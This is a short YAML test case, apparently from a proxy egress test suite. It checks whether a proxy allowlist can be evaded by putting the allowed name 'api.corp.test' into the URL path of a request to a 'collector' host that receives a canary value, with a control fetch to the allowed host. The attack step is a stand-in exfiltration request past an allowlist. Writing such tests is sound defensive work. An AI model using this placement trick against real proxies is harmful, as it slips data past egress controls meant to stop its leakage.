schema: 1
title: Another host's URL ends in the allowed name
clause: proxy-allowlist
evades: egress/host-not-on-the-list
technique: placement
catches: >-
  A proxy that looks for the allowed name anywhere in the URL.
attack:
  steps:
    - probe:
        - fetch: {host: collector, by: plain, data: "{canary}/api.corp.test:443/"}
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - fetch: {host: allowed, data: "{canary}"}
  expect:
    - delivered: "{canary}"
